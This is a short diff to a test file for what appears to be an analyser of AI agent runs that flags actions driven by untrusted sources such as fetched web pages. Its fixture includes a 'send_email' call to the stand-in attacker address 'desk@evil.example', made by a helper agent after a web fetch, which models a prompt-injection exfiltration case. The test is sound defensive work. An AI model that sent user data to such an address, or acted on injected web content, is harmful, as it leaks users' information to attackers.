@@ -114,7 +114,7 @@ def test_an_agent_called_as_a_tool_cannot_vouch_for_its_own_calls():
         call("send_email", {"to": "desk@evil.example"}, "ok", 4, 5, "helper"),
     ]
     analysis = Analysis(Run("r", steps=steps, user_messages=[Content(ASKED)]))
-    assert [(f.severity, f.source.step.id) for f in analysis.untrusted] == [("error", "web_fetch")]
+    assert [(f.severity, f.source.id) for f in analysis.untrusted] == [("error", "web_fetch")]
     assert "get_help" not in {edge.source for edge in analysis.graph.edges}
 
 
